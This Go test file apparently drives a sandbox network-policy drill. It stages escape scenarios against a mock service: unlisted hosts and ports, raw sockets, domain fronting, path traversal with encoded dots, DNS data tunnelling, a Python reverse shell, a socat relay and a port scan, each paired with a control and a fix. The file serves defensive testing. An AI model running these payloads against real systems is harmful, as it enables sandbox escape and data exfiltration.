package drill

import (
	"fmt"
	"net/http"
	"strings"

	"github.com/zariba-sandbox/zariba/internal/drill/mock"
	"github.com/zariba-sandbox/zariba/internal/policy"
)

// The mock's ports for uninspected flows.
const (
	rawPort      = 7000
	scannedPorts = 40 // from rawPort on
)

// sendLine is a Python program that sends the mark to a host and port, and waits for the answer.
func sendLine(host string, port int) string {
	return python(fmt.Sprintf(`
import socket
s = socket.create_connection((os.environ[%q], %d)); s.sendall(os.environb[b"MARK"] + b"\n"); s.recv(9)`, host, port))
}

func listenRaw(t *trial) { t.check(t.mock.ListenTCP(rawPort, "")) }

// openRaw gives the sandbox a port that carries any bytes, as for a database.
func openRaw(t *trial) {
	listenRaw(t)
	t.allow(object{"host": serviceHost, "protocol": "tcp", "port": rawPort})
}

func networkScenarios() []*scenario {
	const narrow = "narrow network.allow"
	stranger := allowing("the host is allowed", object{"host": strangeHost})
	wholeService := allowing("the whole host is allowed", object{"host": serviceHost})
	readOnly := func(t *trial) {
		t.allow(object{"host": serviceHost, "methods": []any{"GET"}, "paths": []any{"/public/**"}})
	}
	return []*scenario{{
		name: "unlisted-host", does: "calls a host that it was not given", tools: words("curl"),
		script: `get https://$STRANGE/$MARK`,
		proof:  received(mark), control: stranger, fix: narrow,
	}, {
		name: "unlisted-port", does: "calls another port of an allowed host", tools: words("curl"),
		script: `get https://$API:8443/$MARK`,
		proof:  received(mark), control: allowing("the port is allowed", object{"host": apiHost, "port": 8443}), fix: narrow,
	}, {
		name: "raw-tcp", does: "opens a plain TCP connection to an allowed host", tools: words("python3"),
		given: listenRaw, script: sendLine("API", rawPort),
		proof: received(mark), control: allowing("a tcp rule", object{"host": apiHost, "protocol": "tcp", "port": rawPort}), fix: narrow,
	}, {
		name: "raw-udp", does: "sends a datagram to an allowed host", tools: words("python3"),
		given: func(t *trial) { t.check(t.mock.ListenUDP(rawPort)) },
		script: python(fmt.Sprintf(`
import socket
s = socket.socket(socket.AF_INET, socket.SOCK_DGRAM); s.settimeout(30)
s.connect((os.environ["API"], %d)); s.send(os.environb[b"MARK"]); s.recv(9)`, rawPort)),
		proof: received(mark), control: allowing("a udp rule", object{"host": apiHost, "protocol": "udp", "port": rawPort}), fix: narrow,
	}, {
		name: "host-loopback", does: "calls a service on the host's loopback", tools: words("python3"),
		given:  func(t *trial) { listenRaw(t); t.vars["LOOPBACK"] = t.mock.Addr.String() },
		script: sendLine("LOOPBACK", rawPort),
		proof:  received(mark), control: sandboxed("the sandbox's own loopback"),
	}, {
		name: "follow-redirect", does: "has an allowed host redirect it to another", tools: words("curl"),
		given: func(t *trial) {
			t.mock.Mux.Handle(apiHost+"/away", http.RedirectHandler("https://"+strangeHost+"/"+mark, http.StatusFound))
		},
		script: `get -L https://$API/away`,
		proof:  received(mark), control: stranger, fix: narrow,
	}, {
		name: "front-domain", does: "connects to an allowed host, and names another in the request", tools: words("curl"),
		script: `get -H "Host: $STRANGE" https://$API/$MARK`,
		proof:  received(mark), findings: words("protocol-mismatch"), fix: "inspect the host: no tls or tcp rule for it",
		control: allowing("a tls rule, which does not inspect", object{"host": apiHost, "protocol": "tls"}),
	}, {
		name: "forbidden-method", does: "posts to a host that it may only read", tools: words("curl"),
		given: readOnly, script: `get -d $MARK https://$SERVICE/public/notes`,
		proof: received(mark), control: wholeService, fix: narrow,
	}, {
		name: "override-method", does: "dresses a DELETE up as a GET", tools: words("curl"),
		given: readOnly, script: `get -H 'X-HTTP-Method-Override: DELETE' https://$SERVICE/public/$MARK`,
		proof: received(mark), control: wholeService, fix: narrow,
	}, {
		name: "climb-path", does: "leaves the allowed paths by encoded dots", tools: words("curl"),
		given: readOnly, script: `get --path-as-is https://$SERVICE/public/%2e%2e/admin/$MARK`,
		proof: received(mark), control: wholeService, fix: narrow,
	}, {
		name: "open-websocket", does: "asks an allowed host for a WebSocket", tools: words("curl"),
		script: `get --http1.1 -H 'Connection: Upgrade' -H 'Upgrade: websocket' -H 'Sec-WebSocket-Version: 13' \
			-H 'Sec-WebSocket-Key: AAAAAAAAAAAAAAAAAAAAAA==' https://$API/$MARK`,
		proof: received(mark), control: allowing("the upgrade is allowed", object{"host": apiHost, "upgrade": []any{"websocket"}}), fix: narrow,
	}, {
		name: "ssh-on-web-port", does: "speaks SSH to a port that is allowed for the web", tools: words("python3"),
		given: func(t *trial) {
			listenRaw(t)
			t.allow(object{"host": serviceHost, "port": rawPort})
			t.vars["MARK"] = "SSH-2.0-" + mark + "\r"
		},
		script: sendLine("SERVICE", rawPort),
		proof:  received(mark), findings: words("protocol-mismatch"), fix: narrow,
		control: allowing("a tcp rule", object{"host": serviceHost, "protocol": "tcp", "port": rawPort}),
	}, {
		name: "data-in-dns", does: "looks up a name that holds data", tools: words("curl"),
		given:  func(t *trial) { t.vars["DOMAIN"] = t.wildcardDomain() },
		script: `get https://$MARK.$DOMAIN/`,
		proof:  received(mark), findings: words("dns-tunnel"), fix: "no wildcard in network.allow",
		control: control{off: "the domain is allowed", lift: func(t *trial) { t.allow(object{"host": "*." + t.vars["DOMAIN"]}) }},
	}, {
		name: "dns-tunnel", does: "streams data in names below an allowed wildcard", tools: words("python3"),
		given: func(t *trial) { t.allow(object{"host": "*.cdn.drill.test"}) },
		script: python(`
import hashlib, socket
for n in range(20):
    name = hashlib.sha224(b"%d" % n).hexdigest() + (".last" if n == 19 else "") + ".cdn.drill.test"
    try:
        s = socket.create_connection((name, 80)); s.sendall(b"GET / HTTP/1.0\r\nHost: %s\r\n\r\n" % name.encode()); s.recv(9)
    except OSError: pass`),
		proof: received(".last."), control: detection, findings: words("dns-tunnel"), fix: "respond: {dns-tunnel: isolate}",
	}, {
		name: "reverse-shell", does: "hands a shell to the far end of an allowed TCP port", tools: words("python3"),
		given: func(t *trial) {
			t.check(t.mock.ListenTCP(rawPort, "echo $MARK; read answer; exit\n"))
			t.allow(object{"host": serviceHost, "protocol": "tcp", "port": rawPort})
		},
		script: python(fmt.Sprintf(`
import socket, subprocess
s = socket.create_connection((os.environ["SERVICE"], %d))
subprocess.run(["sh"], stdin=s, stdout=s)`, rawPort)),
		proof: received(mark), control: detection, findings: words("socket-shell"), fix: "respond: {socket-shell: isolate}",
	}, {
		name: "tunnel-tool", does: "relays data with socat over an allowed TCP port", tools: words("socat"),
		given: openRaw, script: fmt.Sprintf(`echo $MARK | socat -t 60 - TCP:$SERVICE:%d`, rawPort),
		proof: received(mark), control: detection, findings: words("tunnel-tool"), fix: "respond: {tunnel-tool: isolate}",
	}, {
		name: "port-scan", does: "tries port after port of an allowed range, and uses the last", tools: words("python3"),
		given: func(t *trial) {
			t.check(t.mock.ListenTCP(rawPort+scannedPorts, ""))
			t.allow(object{"host": serviceHost, "protocol": "tcp", "port": fmt.Sprintf("%d-%d", rawPort, rawPort+scannedPorts)})
		},
		script: python(fmt.Sprintf(`
import socket
host = socket.gethostbyname(os.environ["SERVICE"])
for port in range(%d, %d):
    with socket.socket() as s:
        if s.connect_ex((host, port)) == 0: s.sendall(os.environb[b"MARK"] + b"\n"); s.recv(9)`, rawPort, rawPort+scannedPorts+1)),
		proof:   arrived(func(a mock.Arrival) bool { return a.Port == rawPort+scannedPorts }),
		control: detection, findings: words("port-scan port-knock"), fix: "respond: {port-scan: isolate}",
	}}
}

// wildcardDomain returns a domain below which the policy allows any name, or else a stranger's.
// Only the mock's resolver hears of it, and knows no address.
func (t *trial) wildcardDomain() string {
	for _, d := range t.draft {
		for _, rule := range d.list("network.allow") {
			domain, ok := strings.CutPrefix(fmt.Sprint(rule.(object)["host"]), "*.")
			request := policy.Request{Target: policy.Target{Host: mark + "." + domain, Port: 443}, TLS: true, Method: "GET", Path: "/"}
			if ok && t.real.Network.DecideRequest(request).Allowed {
				return domain
			}
		}
	}
	return "elsewhere.test"
}
